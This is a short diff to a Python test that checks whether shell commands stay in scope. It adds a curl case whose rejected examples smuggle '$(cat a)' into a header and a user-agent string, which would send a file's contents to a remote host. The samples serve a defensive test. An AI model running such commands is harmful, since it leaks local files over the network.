@@ -139,6 +139,11 @@ def test_scope(command, expected):
         ),
         ("git push origin main v1.0", "git push origin HEAD:main v1.1", ["git push origin master v1.0"]),
         ("git fetch origin", "git fetch origin main", ["git fetch origin main:main"]),
+        (
+            "curl example.com/a",
+            "curl -H 'Accept: text/html' example.com/b",
+            ['curl -H "X: $(cat a)" example.com', 'curl -A "$(cat a)" example.com'],
+        ),
         # pairs
     ],
 )
